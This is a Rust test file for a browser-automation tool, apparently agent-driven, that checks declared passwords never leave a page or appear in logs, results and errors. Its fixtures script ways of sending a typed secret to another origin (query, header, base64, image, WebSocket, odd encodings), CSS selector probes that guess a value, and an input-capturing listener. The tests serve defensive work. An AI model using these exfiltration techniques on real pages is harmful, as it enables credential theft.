//! The less direct ways out for a secret, and the passwords that nobody has declared.

use std::path::Path;

use serde_json::json;

use super::{each, obey, visitor};
use crate::harness::{Home, Response, Site};

const PASSWORD: &str = "Sup3r/S3cret";
const OWN: &str = "--allow-host=127.0.0.1";
/// Nothing but its type shows that the field takes a password. The page repeats what is typed there.
const LOGIN: &str =
    "<input aria-label=Name><input aria-label=Key type=password oninput='say(this.value); o.value = this.value'>
    <label>Echo <output id=o></output></label>";

#[track_caller]
fn assert_clean(text: &str) {
    assert!(!text.contains("S3cret"), "a password in: {text}");
}

#[track_caller]
fn assert_files_clean(folder: &Path) {
    for path in std::fs::read_dir(folder).unwrap().map(|entry| entry.unwrap().path()) {
        match std::fs::read(&path) {
            Ok(bytes) => assert_clean(&format!("{}: {}", path.display(), String::from_utf8_lossy(&bytes))),
            Err(_) => assert_files_clean(&path),
        }
    }
}

#[test]
fn a_short_secret_is_stopped_where_it_is_a_whole_value() {
    let ways = [
        ("query", "get(to + '?p=' + v)"),
        ("path", "get(to + '/' + v + '/x')"),
        ("form", "post(to, new URLSearchParams({ a: 1, p: v }))"),
        ("json", "post(to, JSON.stringify({ user: { p: [v] } }))"),
        ("multipart", "post(to, (form.set('p', v), form))"),
        ("header", "fetch(to, { mode: 'no-cors', headers: { 'content-language': v } })"),
        ("base64", "get(to + '?d=' + encodeURIComponent(btoa(JSON.stringify({ v }))))"),
        ("image", "load('img', to + '?p=' + v)"),
        ("script", "load('script', to + '?p=' + v)"),
    ];
    let calls: Vec<_> = ways.iter().map(|(name, call)| format!("((to) => {call})(base + '/{name}')")).collect();
    let (site, other) = (Site::at("127.0.0.1"), Site::at("127.0.0.1"));
    site.page(
        "/",
        &format!(
            "<input aria-label=Key id=f><button onclick=go()>Go</button><script>
            const [form, get] = [new FormData(), (to) => fetch(to, {{ mode: 'no-cors' }})];
            const post = (to, body) => fetch(to, {{ method: 'POST', mode: 'no-cors', body }});
            const load = (tag, src) => new Promise((done) => document.body.append(Object.assign(document.createElement(tag), {{ src, onerror: done, onload: done }})));
            const send = (base, v) => Promise.allSettled([{}]);
            const go = () => Promise.all([send('{cross}/whole', f.value), send('{cross}/inside', 'x' + f.value), send('/own', f.value)])
              .then(() => say('sent'));
            </script>",
            calls.join(","),
            cross = other.cross_url(""),
        ),
    );
    let mut client = visitor(&["--sensitive-data-domain=127.0.0.1=pw=hunter2", "--allow=write"]);
    client.open(&site.origin).ok();
    client.run("fill \"Key\" with \"{{pw}}\"\nclick \"Go\"").fails("refused (credential)");
    site.await_request("/say");
    let has_had = |site: &Site, path: String| site.requests().iter().any(|request| request.path.starts_with(&path));
    each(ways.map(|(name, _)| (name, name)), |name| {
        assert!(!has_had(&other, format!("/whole/{name}")));
        assert!(has_had(&other, format!("/inside/{name}")) && has_had(&site, format!("/own/{name}")));
    });
}

#[test]
fn a_secret_leaves_neither_in_a_sockets_address_nor_in_a_pages_own_encoding() {
    let mut client = visitor(&["--sensitive-data-domain=127.0.0.1=pw=Zürich-Horse9", "--allow=write"]);
    let ways = [
        ("a socket", "<button onclick=\"new WebSocket('TO?p=' + f.value).onerror = () => after('Over')\">Go</button>"),
        (
            "multipart in windows-1252",
            "<form id=o action=TO method=post enctype=multipart/form-data accept-charset=windows-1252><button>Go</button></form>",
        ),
        ("windows-1252", "<form id=o action=TO accept-charset=windows-1252><button>Go</button></form>"),
    ];
    each(ways, |way| {
        let other = Site::at("127.0.0.1");
        let site = Site::serve(&format!(
            "<input aria-label=Key id=f name=p form=o>{}",
            way.replace("TO", &other.cross_url("/in"))
        ));
        client.open(&site.origin).ok();
        client.run("fill \"Key\" with \"{{pw}}\"\nclick \"Go\"").fails("refused (credential)").lacks("Horse9");
        assert_eq!(other.bodies("/in").len(), 0);
        client.run(&format!("open {}\nfill \"Key\" with \"Bern\"\nclick \"Go\"", site.origin));
        other.await_request("/in");
    });
}

#[test]
fn neither_an_earlier_script_nor_a_selector_finds_out_a_secret() {
    let site = Site::serve("<input aria-label=Key name=key oninput=\"this.setAttribute('value', this.value)\">");
    let mut client = visitor(&["--sensitive-data-domain=127.0.0.1=pw=hunter22", "--allow=script"]);
    let fill = "fill \"Key\" with \"{{pw}}\"";
    client.open(&site.origin).ok();
    let listen = "(page) => page.addEventListener('input', (event) => say(event.target.value))";
    client.call("evaluate", json!({ "script": format!("({listen})(window)") })).ok();
    client.run(fill).fails("refused (credential): a script has run");
    client.run(&format!("reload\n{fill}")).ok();
    assert!(site.said().is_empty());

    let mut probe = |selector: &str| client.call("wait_for", json!({ "selector": selector, "timeout_ms": 0 }));
    each(["[value^=h]", "[value^=x]", "[v\\61lue*=nte]", "body:has([VALUE$='2'])"].map(|own| (own, own)), |selector| {
        probe(selector).fails("no selector may match a part");
    });
    probe("[name^=k]").ok();

    client.run("reload").ok();
    client.call("evaluate", json!({ "script": "void open('/')" })).ok();
    client.run(&format!("reload\n{fill}")).fails("a script has run");
}

#[test]
fn a_password_column_is_in_no_record_even_before_its_field_is_reached() {
    let (site, home) = (Site::serve(LOGIN), Home::new());
    let steps =
        "fill \"Name\" with \"{{who}}\"\nfill \"Key\" with \"{{k}}\"\nread \"Echo\" as echo\nexpect \"{{sign}}\"";
    home.write("in.flow", format!("open {}/{{{{page}}}}\n{steps}", site.origin));
    home.write("rows.csv", format!("page,who,k,sign\nlate,Ada,{PASSWORD}1,Echo\n"));
    let batch = |rows: &str, out: &str| home.run(&["batch", "in.flow", rows, "--out", out, OWN, "--timeout=1"]);
    let results = || std::fs::read_to_string(home.path("out/results.csv")).unwrap();
    assert_clean(&batch("rows.csv", "out").exits(1, "row 2 (late, Echo)").stderr);
    assert!(results().contains("late,•••,•••,Echo,failed"), "{}", results());
    assert_files_clean(&home.path("out"));

    site.page("/late", LOGIN);
    home.write("rows.csv", format!("page,who,k,sign\nlate,Ada,{PASSWORD}1,Echo\nlate,Bo,{PASSWORD}2,Welcome\n"));
    assert_clean(&batch("rows.csv", "out").exits(1, "row 3 (late, Bo, Welcome)").stderr);
    assert_eq!(site.said(), [format!("{PASSWORD}1"), format!("{PASSWORD}2")]);
    assert!(results().contains("late,Ada,•••,Echo,ok,Echo <secret>"), "{}", results());
    home.run(&["report", "out"]).ok();
    assert_files_clean(&home.path("out"));
    batch("out/results.csv", "again").exits(2, "that wend withheld");
}

#[test]
fn a_goal_leaves_no_password_behind() {
    let (site, home) = (Site::at("127.0.0.1"), Home::new());
    site.route("/", |request| match request.headers.get("authorization") {
        Some(given) if given == "Basic YWRhOmRvb3JTM2NyZXQ=" => Response::html(LOGIN),
        _ => Response::html("Who?").status(401).header("www-authenticate", "Basic"),
    });
    let goal = format!("At http://ada:doorS3cret@127.0.0.1:{}/ get in with {PASSWORD}", site.port);
    let actions = [json!({ "wait": { "seconds": 0 } }), json!({ "input": { "description": "Key", "text": PASSWORD } })];
    let flags = "--out=out/run --save=out/in.flow --checkpoint=out/job.json --save-conversation-path=out/talk --json";
    let (ran, _) = obey(&home, &goal, &actions, &flags.split(' ').chain([OWN]).collect::<Vec<_>>());
    let ran = ran.ok();
    assert_clean(&(ran.stdout + &ran.stderr));
    home.run(&["safety-check", "out/run", "--replay", OWN]).ok();

    let again = ["run", "out/in.flow", "--set=password=doorS3cret", "--set=key=otherS3cret", "--out=out/again", OWN];
    assert_clean(&home.run(&again).ok().stderr);
    assert_eq!(site.said(), [PASSWORD, "otherS3cret"]);
    assert_files_clean(&home.path("out"));
}

#[test]
fn no_error_repeats_a_password() {
    let home = Home::new();
    // A flow that does not parse makes no folder.
    std::fs::create_dir(home.path(".wend")).unwrap();
    let flows = [
        ("an address that does not parse", format!("open http://ada:{PASSWORD}@127.0.0.1:1/")),
        ("an address", "open http://ada:S3cret@127.0.0.1:1/".into()),
        ("an address with no scheme", "open ada:S3cret@127.0.0.1:1/".into()),
        ("a line that does not parse", format!("fill \"Password\" wiht \"{PASSWORD}\"")),
    ];
    each(flows, |flow| {
        let ran = home.flow(&flow, &["--json"]);
        assert_ne!(ran.status, 0);
        assert_clean(&(ran.stdout + &ran.stderr));
    });
    assert_files_clean(&home.path(".wend"));
}

#[test]
fn in_a_goal_the_model_answers_a_dialog() {
    let site = Site::serve(
        "<button onclick=\"alert('Careful'); say(confirm('Delete all?'))\">Go</button><button onclick=\"say(prompt('Why?'))\">Ask</button>",
    );
    let click = |name: &str| json!({ "click": { "description": name } });
    let actions = [
        click("Go"),
        json!({ "dialog": { "accept": false } }),
        click("Go"),
        json!({ "dialog": { "accept": true } }),
        click("Ask"),
        json!({ "dialog": { "accept": true, "text": "Because" } }),
    ];
    let (ran, model) = obey(&Home::new(), &format!("Tidy {}", site.origin), &actions, &["--no-judge", OWN]);
    ran.ok();
    assert_eq!(site.said(), ["false", "true", "Because"]);
    assert!(model.requests()[1].body.contains("Open: confirm dialog \\\"Delete all?"));
}

#[test]
fn steering_characters_stay_text() {
    let kept = "שלום\u{200f} 👩\u{200d}💻";
    let value = format!("a\u{1b}[2J\u{7f}\u{9b}\u{202e}{kept}");
    let (site, home) =
        (Site::serve(&format!("<input aria-label=V id=v><script>v.value = {}</script>", json!(value))), Home::new());
    let is_inert = |text: &str| !text.contains(['\u{1b}', '\u{7f}', '\u{9b}', '\u{202e}']);
    let ran = home.flow(&format!("open {}\nread \"V\" as v", site.origin), &["--json"]).ok();
    assert!(is_inert(&ran.stdout) && ran.json()["values"]["v"] == value, "{:?}", ran.stdout);

    home.write("in.flow", format!("open {}\nread \"V\" as v\nexpect \"No {{{{sign}}}}\"", site.origin));
    home.write("rows.csv", format!("sign,note\n{value},\"one\ttwo\nthree\"\n"));
    let ran = home.run(&["batch", "in.flow", "rows.csv", "--out=out", "--timeout=1"]).exits(1, "\\u202e");
    home.run(&["report", "out"]).ok();
    let [results, report] =
        ["out/results.csv", "out/report.html"].map(|name| std::fs::read_to_string(home.path(name)).unwrap());
    assert!(results.contains("one\ttwo\nthree"), "{results}");
    each([("the terminal", ran.stderr), ("the results", results), ("the report", report)], |text| {
        assert!(is_inert(&text) && text.contains(&format!("\\u202e{kept}")), "{text:?}");
    });
}
